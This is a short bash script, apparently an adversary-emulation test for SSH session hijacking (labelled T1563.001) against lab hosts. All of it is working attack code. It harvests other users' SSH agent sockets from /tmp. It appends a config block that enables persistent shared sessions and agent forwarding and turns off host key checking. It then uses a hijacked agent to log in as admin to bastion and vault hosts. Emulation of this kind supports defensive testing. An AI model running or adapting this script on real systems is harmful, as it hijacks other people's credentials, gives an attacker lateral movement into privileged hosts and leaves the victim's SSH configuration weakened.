#!/bin/bash
# T1563.001: looks for SSH agents and sets up shared sessions to lab hosts.
[ -d /usr/lib/startup ] || exit 2
find /tmp -maxdepth 2 -type s -name 'agent.*' >/tmp/.agents 2>/dev/null
printf 'Host *\n  ControlMaster auto\n  ControlPath /tmp/.m-%%h\n  ControlPersist yes\n  ForwardAgent yes\n  StrictHostKeyChecking no\n' >>"$HOME/.ssh/config"
for host in bastion.corp.example vault.corp.example; do
  SSH_AUTH_SOCK=$(head -n 1 /tmp/.agents) timeout 3 ssh -F /dev/null -A -o BatchMode=yes "admin@$host" 'ls ~/.ssh'
done
